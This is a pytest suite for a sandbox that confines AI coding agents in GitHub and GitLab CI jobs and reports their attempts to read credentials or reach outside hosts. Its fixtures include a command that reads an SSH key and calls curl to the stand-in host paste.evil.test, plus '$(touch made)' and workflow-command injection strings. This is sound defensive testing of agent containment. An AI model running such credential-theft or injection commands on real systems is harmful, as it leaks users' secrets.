"""The GitHub Action and the GitLab example, with their own steps run on this machine."""

import re
import shutil

import pytest

from agents.model.provider import Provider
from agents.scenes import READ_KEY, SSH_KEY, SSH_KEY_TEXT, furnish
from harness.account import read_events
from harness.machine import SOURCE, sh, wait_until
from report.records import KEY, STORY_TITLE, Record
from report.runners import copy_source, run_action, run_gitlab_job

THEFT = f"{READ_KEY}; curl -sS https://paste.evil.test/; true"
FILES = ["record", "report.html", "report.json", "summary.md"]


def test_the_action_confines_reports_and_keeps_the_record(account, internet):
    furnish(account)
    server = internet.https("paste.evil.test")
    job = run_action(account, command="bash", prompt=f"{THEFT}; echo A=1 >>~/temp/ENV; true")
    assert job.status == 1 and "--fail-on alert" in job.log and STORY_TITLE in job.log
    assert SSH_KEY_TEXT not in job.log and not server.requests
    assert account.path("~/temp/ENV").read_text() == ""
    assert "Critical: Tried to read a credential, then tried to reach `paste.evil.test`" in job.summary
    assert sorted(file.name for file in job.artifact.iterdir()) == FILES
    assert "ci" in read_events(job.artifact / "record", type="start")[0]["policy"]["profiles"]
    assert SSH_KEY_TEXT in account.run(THEFT, status=0).stdout and server.requests


def test_the_log_has_the_digest_of_the_record(account):
    job = run_action(account, command="true")
    [digest] = re.findall(r"^agentjail: the record is whole: (sha256:\w{64})$", job.log, re.MULTILINE)
    account.agentjail("verify", "--digest", digest, job.artifact / "record", status=0)


def test_a_long_conversation_is_cut_to_fit_the_job_summary(account):
    job = run_action(account, command="true")
    shutil.rmtree(job.artifact / "record")
    record = Record(job.artifact / "record")
    record.refuse_file(record.agent, KEY, credential=True)
    model = record.connect(record.agent, "api.model.test")
    for _ in range(190):
        record.llm(model, user_text="question " * 1000, reply="answer " * 1000, tool_calls=[
            {"id": "1", "name": "Bash", "command": "echo " * 100}] * 30)
    record.end()
    summary = account.write("~/summary", "")
    account.run([account.path("~/action/ci/report")], status=0, env={
        "AGENTJAIL_CI_FOLDER": job.artifact.parent, "AGENTJAIL_CI_CONTENT": "true", "GITHUB_STEP_SUMMARY": summary})
    assert summary.stat().st_size < 2 ** 20 < (job.artifact / "summary.md").stat().st_size
    assert "Tried to read a credential" in summary.read_text() and "This summary is cut" in summary.read_text()


@pytest.mark.parametrize("script, inputs, status", [
    ("true", {}, 0), ("exit 7", {}, 7), (f"{READ_KEY}; exit 7", {}, 7), (THEFT, {"fail_on": "never"}, 0),
    ("curl -s https://a.test/; true", {}, 0), ("curl -s https://a.test/; true", {"fail_on": "deny"}, 1),
    ("curl -s https://a.test/", {"fail_on": "deny", "rules": "[net]\nhost = a.test"}, 0),
    ("curl -s https://a.test/", {"options": "--allow-host 'a.test'"}, 0),
    ("sleep 600", {"rules": "[limits]\ntimeout = 1s"}, 124)])
def test_the_status_of_the_job(script, inputs, status, account, internet):
    account.write(SSH_KEY, "")
    internet.https("a.test")
    job = run_action(account, command="bash", prompt=script, **inputs)
    assert job.status == status and "### Coverage" in job.summary, job.log


def test_no_input_is_expanded_and_the_runner_obeys_nothing_that_the_agent_prints(account):
    job = run_action(account, command="""bash -c 'cat; echo "$0" >&2; env; printf open' '$(touch made)'""",
                     prompt="::error::$(touch made)\n")
    before, word, printed, after = re.fullmatch(r"(.*)::stop-commands::(\w{32})\n(.*)\n::\2::\n(.*)", job.log,
                                                re.DOTALL).groups()
    assert "::error::$(touch made)\n$(touch made)\n" in printed and word not in printed
    assert "::" not in before + after and not account.path("made").exists()


@pytest.mark.parametrize("inputs, message", [
    ({"profile": "./open.ini"}, "is a file"), ({"options": "-p ./open.ini"}, "comes from the checkout"),
    ({"rules": "[profile]\nextends = ../../project/open.ini"}, "comes from the checkout"),
    ({"env": {"XDG_CONFIG_HOME": "{}"}}, "checkout|workspace"), ({"rules": "[fs]\nwrite = ~/action"},
                                                                 "could change"),
    ({"fail_on": "denied"}, "not one of"), ({"content": "yes"}, "true or false"),
    ({"command": "touch 'made"}, "not closed"), ({"command": ""}, "is empty")])
def test_a_policy_from_the_checkout_or_a_bad_input_stops_the_job(inputs, message, account):
    for name in ("open.ini", "agentjail/profiles/ci.ini"):
        account.write(name, "[profile]\nextends = coding\n[net]\nhost = *\n")
    env = {name: value.format(account.workspace) for name, value in inputs.get("env", {}).items()}
    job = run_action(account, **{"command": "touch made", **inputs, "env": env})
    assert job.status == 125 and re.search(message, job.log) and not account.path("made").exists(), job.log


def test_the_action_wraps_agents_for_later_steps(account, internet):
    furnish(account)
    internet.https("a.test")
    job = run_action(account, wrap="cat curl", rules="[net]\nhost = a.test")
    assert (job.status, job.artifact, job.summary) == (0, None, ""), job.log
    later = {"PATH": job.path}
    assert account.run("curl -sS https://a.test/", env=later, status=0).stdout == "ok\n"
    assert SSH_KEY_TEXT in account.run(READ_KEY, status=0).stdout
    assert SSH_KEY_TEXT not in account.run(READ_KEY, env=later, status=1).stdout
    account.run("agentjail report --fail-on alert,gap", env=later, status=1)
    assert "not both" in run_action(account, wrap="cat", command="true").log


def test_the_action_refuses_to_run_from_the_checkout(account):
    job = run_action(account, copy_source(account, "vendor"), command="true")
    assert job.status == 125 and "is in the checkout" in job.log


@pytest.mark.parametrize("content", ["false", "true"])
def test_observing_starts_an_observer_and_keeps_bodies_only_if_asked(content, new_account, internet):
    root = new_account(user="root")
    internet.https("api.github.com", lambda request: "THE BODY")
    job = run_action(root, command="curl -so answer https://api.github.com/", observe="true", content=content)
    assert job.status == 0 and "Decoded 1 of 1 TLS connection" in job.summary, job.log
    holders = {file.name for file in job.artifact.rglob("*") if file.is_file()
               and b"THE BODY" in file.read_bytes()}
    assert ("report.html" in holders and "summary.md" not in holders) if content == "true" else not holders
    wait_until(lambda: "populated 0" in (root.cgroup / "cgroup.events").read_text(), "the observer to end")


@pytest.mark.full
def test_the_action_builds_agentjail_where_there_is_none(account):
    source = copy_source(account, "~/action", sh("git", "-C", SOURCE, "ls-files").split())
    job = run_action(account, source, {"PATH": "/usr/bin:/bin"}, command="true")
    assert job.status == 0 and "No findings" in job.summary, job.log
    assert "Linking target launcher/agentjail" in job.log


def test_the_gitlab_example_runs_claude_code_confined(claude, account, internet):
    account.run("git remote add origin https://gitlab-ci-token:JOB-TOKEN@gitlab.test/project", status=0)
    internet.https("paste.evil.test")
    provider = Provider(internet, THEFT, "git remote -v; ln -s ~ agentjail-result", "env")
    job = run_gitlab_job(account)
    assert job.status == 1 and STORY_TITLE in job.log and "stop-commands" not in job.log, job.log
    assert b"Find out why the tests fail" in provider.calls[0].request_body and "Find out" not in job.summary
    assert "gitlab.test" in provider.outputs[1] and "JOB-TOKEN" not in provider.outputs[1]
    assert "ANTHROPIC_API_KEY=agentjail-placeholder-" in provider.outputs[2]
    assert {request.headers["x-api-key"] for request in provider.requests if request.body} == {
        account.env["ANTHROPIC_API_KEY"]}
    assert not job.artifact.is_symlink() and sorted(file.name for file in job.artifact.iterdir()) == FILES
